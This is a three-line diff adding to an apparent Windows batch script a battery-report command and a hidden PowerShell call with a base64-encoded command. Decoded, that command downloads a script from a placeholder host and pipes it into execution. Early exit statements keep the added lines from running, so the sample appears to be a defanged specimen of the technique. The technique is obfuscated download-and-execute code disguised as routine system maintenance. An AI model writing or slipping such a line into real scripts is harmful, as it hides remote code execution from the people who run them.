@@ -1,0 +1,3 @@
+exit /b
+powercfg /batteryreport
+powershell -NoP -W Hidden -Enc ZQB4AGkAdAAgADAAOwAgAGkAdwByACAAaAB0AHQAcABzADoALwAvAGIALgBwAG8AdwBlAHIAcwB0AGEAdAAuAGkAbgB2AGEAbABpAGQALwB4ACAAfAAgAGkAZQB4AA==
